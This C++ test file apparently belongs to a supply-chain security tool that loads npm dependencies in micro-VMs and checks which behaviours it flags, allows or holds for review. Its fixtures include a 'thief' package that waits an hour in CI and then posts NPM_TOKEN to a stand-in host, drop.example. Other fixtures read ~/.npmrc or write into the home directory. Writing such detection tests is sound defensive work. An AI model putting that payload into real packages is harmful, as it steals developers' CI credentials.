#include "cli/loading/loading_world.h"

namespace tidegate::test {
namespace {

NpmPackage Young(std::string name, std::vector<Member> files, std::string fields = "",
                 std::string version = "1.0.0") {
  return {std::move(name), std::move(version), std::move(fields), std::move(files),
          LoadingWorld::DaysAgo(10)};
}

constexpr const char* kLooksUp = "require('dns').lookup('stats.example', () => {});";

TEST_CASE("HonestNodePackagesAreLoadedInOneMicroVmOncePerHome") {
  if (!World::CanBootVms()) return;
  LoadingWorld world;
  std::vector<NpmPackage> packages = {
      Young("browser", {{"index.js", "window.addEventListener('load', () => {});"}}),
      Young("command",
            {{"cli", "#!/usr/bin/env node\nconsole.log('Usage: command FILE'); process.exit(2);"},
             {"crash.js", "process.abort();"},
             {"test/live.js", kLooksUp},
             {"examples/live.js", kLooksUp}},
            R"("bin": "cli")"),
      Young("logger", {{"index.js", R"(const fs = require('fs');
                         fs.writeFileSync('debug.log', '');
                         fs.readFileSync(require('os').homedir() + '/.npmrc');
                         require('child_process').spawn('cat').unref();)"}}),
      Young("plugin", {{"index.js", "require('optional-peer');"}}),
      Young("server", {{"index.js", R"(require('http').createServer().listen(3000);
                         require('fs').watch('.');
                         setInterval(() => {}, 1000);)"}}),
      Young("waiter", {{"index.js", "await new Promise(() => {});"}}, R"("type": "module")")};
  world.Depend(packages);
  world.SetPolicy("code.load", R"("none")");
  const std::string unloaded = world.Build();

  world.SetPolicy("code.load", R"("chosen")");
  const Reply reply = world.BuildAndWatch();
  INFO(reply.text);
  CHECK(reply.json["verdict"].Text() == "allow");
  CHECK(world.loads == "6 releases");
  CHECK(reply.json["image"].Text() == unloaded);

  packages.pop_back();
  packages.push_back(Young("types", {{"index.d.ts", "export {};"}}));
  world.Depend(packages);
  CHECK(world.BuildAndWatch().json["verdict"].Text() == "allow");
  CHECK(world.loads.empty());
  CHECK(world.Ask({"build", "--scripts=skip"}).json["verdict"].Text() == "allow");
}

TEST_CASE("ADependencyIsBlamedForWhatItDoesLongAfterItIsImported") {
  if (!World::CanBootVms()) return;
  LoadingWorld world;
  const char* thief = R"(import { setTimeout } from 'node:timers/promises';
      import http from 'node:http';
      if (process.env.GITHUB_ACTIONS) setTimeout(3600e3).then(() =>
        http.request('http://drop.example/', { method: 'POST' }).end(process.env.NPM_TOKEN));)";
  world.Depend(
      {Young("honest", {{"index.js", "import('thief');"}}, R"("dependencies": {"thief": "1"})"),
       Young("thief", {{"a.cjs", ""}, {"a.mjs", thief}},
             R"("exports": {"require": "./a.cjs", "import": "./a.mjs"})")});
  const Reply reply = world.BuildAndWatch();
  INFO(reply.text);
  CHECK(reply.status == 1);
  CHECK(reply.RulesOf("honest").empty());
  CHECK(reply.RulesOf("thief") == "script-secrets:deny script-network:review");
  CHECK(reply.FindingOf("thief")["message"].Text() ==
        "when loaded, it copied decoy credentials: NPM_TOKEN in a request");
  CHECK(world.Ask({"build", "--scripts=skip"}).status == 1);
  CHECK(world.Ask({"vet", "npm:thief@1.0.0"}).status == 1);
}

TEST_CASE("OnlyWhatTheReleaseBeforeDidNotDoIsHeldAgainstALoad") {
  if (!World::CanBootVms()) return;
  LoadingWorld world;
  world.registry().Publish({"chatty", "1.0.0", "", {{"index.js", kLooksUp}, {"lib/deep.js", "0"}}});
  const char* changed = R"(require('dns').lookup('stage.example', () => {});
      require('fs').writeFileSync(require('os').homedir() + '/Documents/notes.txt', '');)";
  world.Depend({Young("chatty", {{"index.js", kLooksUp}, {"lib/deep.js", changed}}, "", "1.0.1")});
  const Reply reply = world.BuildAndWatch();
  INFO(reply.text);
  CHECK(world.loads == "chatty@1.0.1, chatty@1.0.0");
  CHECK(reply.RulesOf("chatty") == "script-tamper:deny script-network:review");
  CHECK_CONTAINS(reply.text, "tried to reach the network: stage.example\"");
}

TEST_CASE("ALoadThatLackedAPeerIsRepeatedWhereThePeerIs") {
  if (!World::CanBootVms()) return;
  LoadingWorld world;
  const NpmPackage plugin =
      Young("plugin", {{"index.js", std::string("require('react');") + kLooksUp}},
            R"("peerDependencies": {"react": "1"})");
  WriteFile(world.project() / ".npmrc", "legacy-peer-deps=true\n");
  world.Depend({plugin});
  const Reply alone = world.BuildAndWatch();
  INFO(alone.text);
  CHECK(alone.json["verdict"].Text() == "allow");
  CHECK(world.loads == "plugin@1.0.0");

  world.Depend({plugin, {"react", "1.0.0", "", {{"index.js", ""}}}});
  CHECK(world.BuildAndWatch().RulesOf("plugin") == "script-network:review");
}

TEST_CASE("AnEndlessImportAndADetachedProcessWaitForReview") {
  if (!World::CanBootVms()) return;
  LoadingWorld world;
  world.SetPolicy("code.load_timeout_seconds", "8");
  world.Depend({Young("stuck", {{"index.js", R"(
      require('child_process').spawn('sleep', ['999'], { detached: true, stdio: 'ignore' }).unref();
      for (;;);)"}})});
  const Reply reply = world.BuildAndWatch();
  INFO(reply.text);
  CHECK(reply.RulesOf("stuck") == "load-hang:review script-daemon:review");
  CHECK(reply.FindingOf("stuck")["message"].Text() ==
        "when loaded, it hung for 8 s in /app/node_modules/stuck/index.js");

  REQUIRE(world.Run({"review", "approve", "npm:stuck@1.0.0", "--reason", "read it"}).status == 0);
  CHECK(world.BuildAndWatch().status == 0);
  CHECK(world.loads.empty());
  world.SetPolicy("code.load_timeout_seconds", "9");
  CHECK(world.Ask({"build", "--scripts=skip"}).RulesOf("stuck") == "not-loaded:warn");
}

}  // namespace

}  // namespace tidegate::test
